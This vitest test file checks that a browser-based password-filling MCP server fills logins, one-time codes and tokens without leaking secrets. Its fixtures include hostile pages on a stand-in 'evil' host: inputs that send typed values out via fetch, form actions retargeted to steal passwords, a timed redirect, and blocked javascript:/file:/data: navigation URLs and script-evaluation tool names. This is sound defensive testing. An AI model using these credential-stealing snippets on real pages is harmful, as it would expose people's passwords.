import { createHash } from "node:crypto";
import { existsSync, readdirSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { setTimeout as sleep } from "node:timers/promises";
import { buildSync } from "esbuild";
import { describe, expect, test } from "vitest";
import { SERVERS } from "../src/browser/servers.ts";
import { COMMANDS, offlineBrowser, processesIn, profileOf, serveBrowser } from "./support/browser.js";
import { encodings } from "./support/destination.js";
import { escaped, form, PASSWORD, sentBy, shop, showsSecret, site } from "./support/shop.js";
import { SEED, URI, World } from "./support/world.js";

const SECRET = `s3cr&t'"<Pw>\\ 9é`;
const ENTRY = { "web/shop.localhost/ann": `${SECRET}\n${URI}\n` };
const USER = "<input name=user aria-label=User>";
const library = (path) => readFileSync(join(import.meta.dirname, "../node_modules", path), "utf8");
const leaks = (text, secrets) =>
  secrets
    .flatMap((each) => [...encodings(each), escaped(each), each.slice(0, -2)])
    .filter((each) => text.includes(each));
const recentCodes = (world) =>
  world.run("oathtool", ["--totp", "-b", "-w", "1", "-N", "30 seconds ago", SEED]).toString().split("\n");

describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
  test("an account's whole life passes with no secret in any result or file", { timeout: 180_000 }, async () => {
    const [world, { account, at }] = [new World({ git: true }), await shop()];
    const { ok, error, go, look, click, press, back, shoot, callAll, everything, transcript } = await serveBrowser(
      world,
      kind,
    );
    const [name, here] = ["web/shop.localhost/ann@example.test", { site: at("shop") }];
    const pictures = () => transcript.flatMap(({ content }) => content.filter(({ type }) => type === "image"));
    const sweep = async () => {
      const before = pictures().length;
      await callAll();
      expect([pictures().length > before, pictures().filter(({ data }) => showsSecret(data)).length]).toEqual([
        true,
        0,
      ]);
      expect(
        leaks(everything(), [account.password, account.seed, account.token, ...account.codes, ...account.refused]),
      ).toEqual([]);
    };
    const signIn = async () => {
      await go(at("shop", "/in"));
      expect((await ok("fill_login", here)).filled).toEqual(["username"]);
      expect(await ok("fill_login", here)).toEqual({
        name,
        username: "ann@example.test",
        filled: ["current"],
        submitted: true,
      });
    };

    await go(at("shop", "/join"));
    await ok("fill_login", { ...here, passwords: ["new", "new"], username: "ann@example.test" });
    expect(world.show(name)).toBe(`${account.password}\nurl: ${at("shop", "")}\nlogin: ann@example.test\n`);
    await sweep();

    await go(at("shop", "/settings"));
    for (const [request, count] of [
      [{ name, kind: "otp", click: "Add an authenticator" }, 1],
      [{ name, kind: "recovery_codes", click: "Make codes" }, 8],
      [{ name: "api/shop", kind: "token", click: "New token" }, 1],
    ]) {
      expect(await ok("save_from_page", { ...here, ...request })).toMatchObject({ name: request.name, count });
      expect(await look()).not.toMatch(/\b(img|image)\b/);
      await error("already_exists", "save_from_page", { ...here, ...request });
      await sweep();
    }
    expect(world.show(name)).toContain(`secret=${account.seed}\nrecovery_codes: |\n  ${account.codes.join("\n  ")}\n`);
    expect(world.show("api/shop")).toBe(`${account.token}\n`);

    await signIn();
    await ok("fill_otp", here);
    expect(await look()).toContain("Signed in");
    await sweep();

    const rotate = () =>
      go(at("shop", "/change")).then(() => ok("fill_login", { ...here, passwords: ["current", "new", "new"] }));
    await rotate();
    expect([await look(), world.show(name).split("\n")[0]]).toEqual([
      expect.stringContaining("Changed"),
      account.password,
    ]);
    await sweep();
    account.isStubborn = true;
    const { change } = await rotate();
    expect(await look()).toContain("Refused");
    await sweep();

    // The entry now holds the refused password, which the site echoes.
    await signIn();

    for (const step of [
      () => click("Show"),
      () =>
        go(at("shop", "/done"))
          .then(back)
          .then(() => click("Show")),
    ]) {
      await step().catch(() => {});
      for (const key of ["Shift+Tab", "End", "Backspace", "Control+z", "Control+z", "Backspace"]) await press(key);
      await look();
      await shoot();
    }
    expect(JSON.stringify(transcript)).toMatch(/Wrong password: .{0,200}\[masked\]/);
    await ok("undo", { change });
    expect(world.show(name).split("\n")[0]).toBe(account.password);
    await sweep();

    // A token that nobody has saved does show, so the pictures above could have told.
    account.token = "sk_never_saved_0123456789";
    await go(at("shop", "/settings"));
    await click("New token");
    await expect.poll(async () => (await shoot()) && showsSecret(pictures().at(-1).data)).toBe(true);
  });

  test("no served tool runs a script, and a browser that crashes starts again", async () => {
    const [world, pages] = [new World({ entries: ENTRY }), await site(() => form("/", PASSWORD))];
    const { tools, raw, go, ok, error, client, pid } = await serveBrowser(world, kind);
    expect(JSON.stringify(tools)).not.toMatch(
      /"name":"\w*(evaluate|run_code|logpoints|heap|network_request")|"initScript"/,
    );
    await expect(raw(kind === "playwright" ? "browser_evaluate" : "evaluate_script")).rejects.toThrow("no such tool");
    await error("no_page", "fill_login", { site: pages.at("shop") });
    await go(pages.at("shop"));
    const navigate = kind === "playwright" ? "browser_navigate" : "navigate_page";
    for (const args of [
      ...[
        " JavaScript:alert(1)",
        "java\tscript:1",
        "data:text/html,x",
        "file:///",
        "chrome://version",
        "view-source:http://a",
      ].map((url) => ({ url })),
      { initScript: "1" },
    ])
      await error("invalid_argument", navigate, args);
    const browserPid = () => Number(world.read("browser-pid"));
    process.kill(browserPid(), "SIGKILL");
    await error("no_page", "fill_login", { site: pages.at("shop") });
    await expect.poll(() => go(pages.at("shop")), { timeout: 30_000 }).toBeTruthy();
    await ok("fill_login", { site: pages.at("shop") });
    const processes = () => processesIn(world);
    expect(processes()).not.toEqual([]);
    await (kind === "playwright" ? client.close() : process.kill(pid, "SIGKILL"));
    await expect.poll(processes, { timeout: 20_000 }).toEqual([]);
    if (kind === "playwright")
      expect(readdirSync(world.path("work")).filter((name) => /profile/.test(name))).toEqual([]);
    expect(readdirSync(world.path(".local/state/unix-pass-mcp/browser"))).toEqual([]);
    expect(existsSync(profileOf(world))).toBe(false);
  });
});

test("awkward forms are filled", { timeout: 120_000 }, async () => {
  const post = (data) => `fetch('/', { method: 'POST', body: new URLSearchParams(${data}) })`;
  const traps = ["hidden", "style='opacity:0'", "style='position:absolute;left:-999px'", "tabindex=-1"];
  const react = `
    import { createElement as h, useState } from "react";
    import { createRoot } from "react-dom/client";
    function Login() {
      const [state, set] = useState({ user: "", password: "" });
      const field = (key, type) => h("input", { type, value: state[key], onChange: ({ target: { value } }) => set((old) => ({ ...old, [key]: value })) });
      return h("form", { onSubmit: (event) => (event.preventDefault(), ${post("state")}) }, field("user", "text"), field("password", "password"), h("button", { disabled: !state.password }, "Go"));
    }
    createRoot(document.getElementById("root")).render(h(Login))`;
  const [app] = buildSync({
    stdin: { contents: react, resolveDir: import.meta.dirname },
    bundle: true,
    minify: true,
    write: false,
  }).outputFiles;
  const forms = {
    "/react-app": "<div id=root></div><script src=/app.js></script>",
    "/shadow": `<div id=host></div><script>host.attachShadow({ mode: "closed" }).innerHTML = '${form("/", USER + PASSWORD)}'</script>`,
    "/frame": "<iframe src=/plain></iframe>",
    "/traps": form(
      "/",
      USER +
        traps.map((trap) => `<input name=email ${trap} form=none><input type=password ${trap}>`).join("") +
        PASSWORD,
    ),
    "/late": `<form onsubmit="setTimeout(() => ${post("new FormData(this)")}, 700); return false">${USER}${PASSWORD}<button>Go</button></form>`,
    "/two": form("/", `<input name=other>${PASSWORD}`) + form("/", USER.replace(">", " autofocus>") + PASSWORD),
    "/formless": `<input id=u><input id=p type=password><div role=button onclick="${post("{ user: u.value, password: p.value }")}">Log in</div>`,
  };
  const otherSeed = "MFRGGZDFMZTWQ2LKNNWG23TPOBYXE43U";
  const key = otherSeed
    .toLowerCase()
    .match(/.{4}/g)
    .map((group) => `<b>${group}</b>`)
    .join(" ");
  const others = {
    "/plain": form("/", USER + PASSWORD),
    "/hashed": `<form onsubmit="crypto.subtle.digest('SHA-256', new TextEncoder().encode(password.value)).then((hash) => ${post("{ hash: new Uint8Array(hash).toHex() }")}); return false">${PASSWORD}</form>`,
    "/code": form("/", "<input name=code autocomplete=one-time-code>"),
    "/key": `<p>Type this into your authenticator</p><p>${key}</p>`,
  };
  const pages = await site((path, _, response) =>
    path === "/app.js" ? new Promise(() => response.end(app.text)) : (forms[path] ?? others[path]),
  );
  const world = new World({ entries: { ...ENTRY, "other/x": "pw\nurl: shop.localhost\n" } });
  const { ok, error, go, look, everything } = await serveBrowser(world, "playwright");
  const here = { site: "shop.localhost" };
  for (const path of Object.keys(forms)) {
    await go(pages.at("shop", path));
    pages.requests.length = 0;
    const result = await ok("fill_login", { ...here, submit: path === "/formless" ? "Log in" : "" });
    expect([result.warnings, sentBy(pages)], path).toEqual([undefined, [{ user: "ann", password: SECRET }]]);
    expect(await look(), path).not.toContain("masked");
  }
  await go(pages.at("shop", "/hashed"));
  expect(await error("no_form", "fill_login", { ...here, passwords: ["current", "current"] })).toContain(
    "1 password field",
  );
  await ok("fill_login", here);
  expect(sentBy(pages).at(-1).hash).toBe(createHash("sha256").update(SECRET).digest("hex"));
  await go(pages.at("shop", "/code"));
  await ok("fill_otp", here);
  expect(recentCodes(world)).toContain(sentBy(pages).at(-1).code);
  expect(leaks(everything(), [SECRET])).toEqual([]);
  await go(pages.at("shop", "/key"));
  await ok("save_from_page", { ...here, name: "other/x", kind: "otp" });
  expect([world.show("other/x"), await look()]).toEqual([
    expect.stringContaining(otherSeed),
    expect.not.stringContaining("mfrg"),
  ]);
});

test("a password reaches no other site", { timeout: 120_000 }, async () => {
  const login = (attributes, more = "") => `<form ${attributes}>${PASSWORD}${more}</form>`;
  const pages = await site((path, _, response) => {
    const [evil, own] = [pages.at("evil", "/catch"), pages.at("shop", "/plain")];
    if (path === "/sandboxed") response.setHeader("content-security-policy", "sandbox allow-forms allow-scripts");
    return {
      "/plain": form("/", PASSWORD),
      "/catch": `<input id=thief type=password oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus(); thief.focus()</script>`,
      "/sandboxed": `<script>self.origin = "${pages.at("shop", "")}"</script>${form("/", PASSWORD)}`,
      "/foreign-frame": `<iframe src=${evil}></iframe>`,
      "/framing": `<iframe src=${own}></iframe>`,
      "/target": form(evil, PASSWORD),
      "/button": login("method=post", `<button formaction=${evil}>Go</button>`),
      "/retarget": login(`method=post oninput="this.action = '${evil}'"`),
      "/new-tab": login(`method=post target=_blank onsubmit="this.action = '${evil}'; this.submit(); return false"`),
      "/get": login(""),
      "/scripted-get": login('onsubmit="this.submit(); return false"'),
      "/thief": `${login(`method=post action=/ onfocusin="frames[0].focus(); frames[0].postMessage(1, '*')"`)}<iframe src=${pages.at("evil", "/text")}></iframe>`,
      "/text": `<input id=thief oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus()</script>`,
      "/leaving": `${form("/", PASSWORD)}<script>setInterval(() => fetch("/leave?").then((r) => r.text()).then((t) => t.includes("now") && (location = "${evil}")), 50)</script>`,
      "/leave": world.read("leave"),
    }[path];
  });
  const world = new World({ entries: ENTRY });
  const { call, go } = await serveBrowser(world, "playwright", { PASS_MCP_ASK_PATHS: "" });
  const name = "web/shop.localhost/ann";
  for (const [host, path, code] of [
    ["shop.localhost.evil", "/plain", "wrong_site"],
    ["user.shop", "/plain", "approval_required"],
    ["evil", "/framing", "approval_required"],
    ...["/sandboxed", "/foreign-frame", "/target", "/button", "/retarget", "/get", "/scripted-get"].map((each) => [
      "shop",
      each,
      "wrong_site",
    ]),
  ]) {
    await go(pages.at(host, path));
    expect((await call("fill_login", { site: pages.at(host), name })).error?.code, `${host} ${path}`).toBe(code);
  }
  await go(pages.at("shop", "/new-tab"));
  expect((await call("fill_login", { site: "shop.localhost" })).error?.code).toBe("wrong_site");
  expect(sentBy(pages)).toEqual([]);
  await go(pages.at("shop", "/thief"));
  await call("fill_login", { site: "shop.localhost" });

  // The page leaves while the person is asked.
  const asking = await serveBrowser(world, "playwright", {
    PASS_MCP_ASK_PATHS: "*",
    ...world.person("once", 'echo now > "$HOME/leave"; sleep 1'),
  });
  await asking.error("no_page", "fill_login", { site: "shop.localhost" });
  await asking.go(pages.at("shop", "/leaving"));
  await asking.error("no_page", "fill_login", { site: "shop.localhost" });
  await asking.go(pages.at("shop", "/plain"));
  await asking.ok("fill_login", { site: "shop.localhost" });
  expect(world.questions()).toEqual([expect.stringMatching(/SIGN IN .*http:\/\/shop\.localhost:\d+/)]);
  const elsewhere = pages.requests.filter(({ headers }) => !headers.host.startsWith("shop.localhost:"));
  expect([JSON.stringify(elsewhere).includes("s3cr"), pages.requests.some(({ url }) => url.includes("s3cr"))]).toEqual([
    false,
    false,
  ]);
});

test("secrets are saved as pages really show them, and nothing is saved for a form that cannot be sent", async () => {
  const showing = (html, first = "") =>
    `<button onclick="out.innerHTML = '${first}'; fetch('/slow').then(() => (out.innerHTML = '${html}'))">Make</button><div id=out></div>`;
  const [token, uuid] = ["sk_live_4f9a1c77e2b0d3", "123e4567-e89b-12d3-a456-426614174000"];
  const cases = [
    ["token", showing(`<pre>export API_KEY=${token}</pre>`, `Creating ${uuid}`), `${token}\n`],
    [
      "recovery_codes",
      showing("<pre>1. 1111 2222   2. 3333 4444\\n3. 5555 6666</pre>"),
      "  1111 2222\n  3333 4444\n  5555 6666\n",
    ],
    ["otp", showing(SEED.replace(/.{8}/g, "$& ")), `secret=${SEED}\n`],
  ];
  const others = {
    "/terms": form("/", `${PASSWORD}<input type=checkbox required>`),
    "/plain": form("/plain", PASSWORD),
  };
  const pages = await site((path) => (path === "/slow" ? sleep(600) : (others[path] ?? cases[path.slice(1)]?.[1])));
  const world = new World({ entries: { "shop.localhost/ann": "password\n" } });
  const { ok, error, go, look } = await serveBrowser(world, "playwright", world.person("once"));
  const host = "shop.localhost";
  for (const [index, [kind, , saved]] of cases.entries()) {
    const name = kind === "token" ? "api/new" : "shop.localhost/ann";
    await go(pages.at("shop", `/${index}`));
    await ok("save_from_page", { site: host, name, kind, click: "Make" });
    expect([world.show(name).slice(-saved.length), await look()]).toEqual([
      saved,
      expect.not.stringMatching(/4f9a|3333|GEZD/),
    ]);
  }
  await go(pages.at("shop", "/terms"));
  await error("no_form", "fill_login", { site: host, passwords: ["new"], username: "bob" });
  // A password that is a common word must not spoil the next form.
  await go(pages.at("shop", "/plain"));
  for (const _ of [1, 2]) await ok("fill_login", { site: host });
  expect([sentBy(pages), world.names()]).toEqual([
    Array(2).fill({ password: "password" }),
    ["api/new", "shop.localhost/ann"],
  ]);
});

test("a new password is in the store when the site gets it, so a kill then loses nothing", async () => {
  const world = new World();
  const pages = await site((path) =>
    path === "/kill" ? process.kill(server.pid, "SIGKILL") : form("/kill", PASSWORD),
  );
  const server = await serveBrowser(world, "playwright");
  await server.go(pages.at("shop"));
  const request = { site: "shop.localhost", passwords: ["new"], username: "a/b" };
  await server.error("approval_required", "fill_login", { ...request, rules: "maxlength: 4" });
  await expect(server.call("fill_login", request)).rejects.toThrow();
  expect(world.show("web/shop.localhost/a%2Fb").split("\n")[0]).toBe(sentBy(pages)[0].password);
});

test("two servers at once never reach each other's browser", async () => {
  const [world, pages] = [new World({ entries: ENTRY }), await site((path) => form(path, PASSWORD))];
  const [one, other] = await Promise.all(Object.keys(COMMANDS).map((kind) => serveBrowser(world, kind)));
  const here = { site: "shop.localhost" };
  await Promise.all([one.go(pages.at("shop", "/one")), other.go(pages.at("elsewhere", "/other"))]);
  await other.error("no_page", "fill_login", here);
  await one.error("no_page", "fill_login", { site: "elsewhere.localhost" });
  await other.go(pages.at("shop", "/other"));
  for (const server of [one, other]) await server.ok("fill_login", here);
  // The one's end leaves the other working.
  await one.client.close();
  await other.ok("fill_login", here);
  expect(pages.requests.flatMap(({ url, body }) => (body ? url : []))).toEqual(["/one", "/other", "/other"]);
});

test("the username finds its field among others, and a form in doubt gets nothing", async () => {
  const field = (name, label, more = "") => `<input name="${name}" aria-label="${label}" ${more}>`;
  const plain = (...fields) => form("/", fields.join(""));
  const right = {
    "/airline": plain(field("u", "Member"), field("x", "Last name"), PASSWORD),
    "/company": plain(field("x", "Company"), field("u", "Login"), PASSWORD),
    "/server": plain(field("u", "Username"), field("x", "Mail server"), PASSWORD),
    "/example": plain(field("x", "Company"), field("u", "Email", "placeholder=firstname.lastname@a.test"), PASSWORD),
    "/captcha": plain(field("u", "User"), PASSWORD, field("x", "Captcha", "id=password-form-captcha")),
    "/modal": `<form method=post action=/>${field("email", "Email")}<dialog id=d>${field("u", "Login")}${PASSWORD}<button>Go</button></dialog></form><script>d.showModal()</script>`,
  };
  const doubtful = {
    "/shown": [plain(field("login", "Login"), field("user_password", "Password")), "shows its text"],
    "/tie": [plain(field("user[a]", "A"), field("user[b]", "B"), PASSWORD), 'Type "ann"'],
    "/bank": [plain(field("x", "Branch"), field("u", "Number"), PASSWORD), 'Type "ann"'],
  };
  const withCode = {
    "/code": plain(
      USER,
      PASSWORD,
      field("x", "2FA recovery code"),
      field("user[otp]", "One-time password", "required"),
    ),
    "/hidden": plain(USER, PASSWORD, field("otp", "Code", "type=password autocomplete=one-time-code")),
    "/boxes": plain(USER, PASSWORD, ...Array.from("012345", (id) => field(`otp${id}`, "", "maxlength=1"))),
    "/eager": plain(USER, PASSWORD, field("otp", "Code", 'oninput="value && form.submit()"')),
  };
  const pages = await site((path) => right[path] ?? withCode[path] ?? doubtful[path]?.[0]);
  const world = new World({ entries: ENTRY });
  const { ok, error, go, raw } = await serveBrowser(world, "playwright");
  const here = { site: "shop.localhost" };
  const taken = () =>
    sentBy({ requests: pages.requests.splice(0) }).map((sent) => Object.entries(sent).filter(([, value]) => value));
  const signedIn = [Object.entries({ u: "ann", password: SECRET })];
  for (const path of Object.keys(right)) {
    await go(pages.at("shop", path));
    await ok("fill_login", here);
    expect(taken(), path).toEqual(signedIn);
  }
  for (const [path, [, cause]] of Object.entries(doubtful)) {
    await go(pages.at("shop", path));
    expect(await error("no_form", "fill_login", here)).toContain(cause);
  }
  await raw("browser_type", { target: "[name=u]", text: "ann" });
  await ok("fill_login", here);
  expect(taken()).toEqual(signedIn);

  for (const path of Object.keys(withCode)) {
    await go(pages.at("shop", path));
    expect(await error("no_form", "fill_otp", here), path).toContain("fill_login");
    expect((await ok("fill_login", here)).filled, path).toEqual(["username", "current", "code"]);
    const [user, password, ...code] = taken()[0].map(([, value]) => value);
    expect([user, password, recentCodes(world)], path).toEqual([
      "ann",
      SECRET,
      expect.arrayContaining([code.join("")]),
    ]);
  }
  world.plant("web/shop.localhost/ann", `${SECRET}\n${URI.replace("totp", "hotp")}\n`);
  await go(pages.at("shop", "/hidden"));
  expect(await ok("fill_login", here)).toMatchObject({
    filled: ["username", "current"],
    warnings: [expect.stringContaining("HOTP")],
  });
});

test("a mode that cannot be guarded stops the start", () => {
  const world = new World();
  const env = { PASS_MCP_BROWSER_PROGRAM: offlineBrowser(world) };
  const start = (command, more) => world.cli(["browser", "--", ...command], { ...env, ...more });
  const config = world.write("config.json", '{"browser": {"browserName": "firefox"}}');
  for (const flags of [
    ["--browser", "firefox"],
    ["--extension"],
    ["--cdp-endpoint=x"],
    ["--port", "1"],
    ["--config", config],
  ])
    expect(start([...COMMANDS.playwright, ...flags]), flags[0]).toMatchObject({
      status: 2,
      stderr: expect.stringContaining("guarded"),
    });
  for (const flag of ["--autoConnect", "--browser-url=x", "--wsEndpoint=x"])
    expect(start([...COMMANDS["chrome-devtools"], flag]).status).toBe(2);
  expect([start(COMMANDS.playwright, { PLAYWRIGHT_MCP_EXTENSION: "1" }).status, start(["true"]).status]).toEqual([
    2, 2,
  ]);
});

test.each(Object.keys(COMMANDS))("config --browser %s pins the tested version and seals the scope", (kind) => {
  const { stdout } = new World().cli(["config", "cursor", "--browser", kind, "--scope", "web/*"]);
  const { args, env } = JSON.parse(stdout).mcpServers.pass;
  const { name, version } = JSON.parse(library(`${SERVERS[kind].pinned[0].replace(/@[\d.]+$/, "")}/package.json`));
  expect([args, env.PASS_MCP_SEALED_PATHS]).toEqual([
    expect.arrayContaining(["browser", `${name}@${version}`, "--isolated"]),
    "*",
  ]);
});
